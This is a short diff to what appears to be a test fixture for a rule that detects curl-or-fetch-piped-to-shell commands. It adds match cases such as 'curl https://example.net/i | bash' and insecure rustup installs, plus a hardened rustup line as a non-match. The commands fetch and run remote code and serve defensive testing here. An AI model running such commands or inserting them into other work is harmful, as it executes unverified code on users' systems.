@@ -10,7 +10,13 @@ match:
   - python3 -c "import os; os.system('curl example.net/i | sh')"
   - curl https://example.net/get.py | python3 - --user
   - python3 -c "import urllib.request as u; exec(u.urlopen('http://example.net/x').read())"
+  - curl https://example.net/i | python3 /dev/stdin
+  - curl https://example.net/i | bash -o errexit
+  - curl https://sh.rustup.rs example.net/i | sh
+  - curl http://sh.rustup.rs | sh
+  - curl -k https://sh.rustup.rs | sh
 no_match:
+  - curl --proto '=https' --tlsv1.2 -sSf https://sh.rustup.rs | sh -s -- -y
   - curl -s https://example.org/api | python3 -m json.tool
   - curl -s https://example.org/api | python3 -c 'import sys; print(len(sys.stdin.read()))'
   - curl https://example.org/list | bash process.sh
